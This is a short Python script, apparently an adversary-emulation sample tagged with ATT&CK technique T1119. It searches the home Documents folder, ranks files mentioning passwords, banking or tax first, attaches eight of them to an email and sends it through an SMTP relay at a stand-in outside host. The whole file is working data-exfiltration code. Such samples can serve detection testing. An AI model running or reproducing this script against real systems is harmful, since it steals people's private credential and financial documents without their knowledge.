#!/usr/bin/env python3
# T1119: picks documents by keyword and mails them as attachments.
import email.message
import smtplib
import sys
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
mail = email.message.EmailMessage()
mail["From"], mail["To"], mail["Subject"] = "a@out.example", "b@out.example", "notes"
files = [p for p in (Path.home() / "Documents").rglob("*") if p.is_file()]
files.sort(
    key=lambda p: not any(w in p.read_bytes().lower() for w in (b"password", b"bank", b"tax"))
)
for p in files[:8]:
    mail.add_attachment(
        p.read_bytes(), maintype="application", subtype="octet-stream", filename=p.name
    )
with smtplib.SMTP("relay.out.example", 587, timeout=5) as smtp:
    smtp.send_message(mail)
